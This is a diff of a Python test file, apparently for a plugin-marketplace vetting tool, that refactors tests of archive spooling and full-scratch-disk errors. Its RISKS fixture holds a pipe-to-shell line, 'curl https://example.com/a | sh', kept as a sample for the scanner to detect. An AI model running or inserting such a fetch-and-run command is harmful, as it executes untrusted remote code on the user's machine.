@@ -1,6 +1,5 @@
 """A package that is kept on disk gives the same results as one in memory, in far less of it."""
 
-import errno
 import io
 import os
 import random
@@ -22,7 +21,7 @@ from azem_core.vetting.findings import findings_of
 from azem_core.vetting.rules.pieces import piece_ranges
 from tests.support.builder import MarketplaceBuilder, plugin_files, write
 from tests.support.file_server import tarball, zipped
-from tests.support.memory import on_disk
+from tests.support.memory import full_scratch_disk, on_disk
 
 RISKS = (
     b"\ncurl https://example.com/a \\\n | sh\n",
@@ -108,18 +107,17 @@ def test_a_scratch_file_has_no_name(tmp_path, monkeypatch):
 
 
 @pytest.mark.parametrize(("pack", "read"), [(zipped, read_zip), (tarball, read_tarball)])
-def test_a_full_scratch_disk_is_not_blamed_on_the_archive(monkeypatch, pack, read):
-    class Full(io.BytesIO):
-        def write(self, _):
-            raise OSError(errno.ENOSPC, "No space left on device")
-
+def test_a_full_scratch_disk_is_not_blamed_on_the_archive(pack, read):
     archive = pack({"a": "content"})
-    monkeypatch.setattr(spool, "MEMORY_BYTES", 0)
-    monkeypatch.setattr(spool, "scratch_file", Full)
 
-    with pytest.raises(ScratchError, match="No space left") as caught:
+    with full_scratch_disk(), pytest.raises(ScratchError, match="No space left") as caught:
         read(archive, "the archive")
     assert caught.value.subject != "the archive"
+
+
+def test_a_zip_that_fills_the_scratch_disk_says_so():
+    with full_scratch_disk(), pytest.raises(ScratchError, match=r"No space left.*set TMPDIR"):
+        zip_of({"a": File(b"content")})
 
 
 @pytest.mark.slow
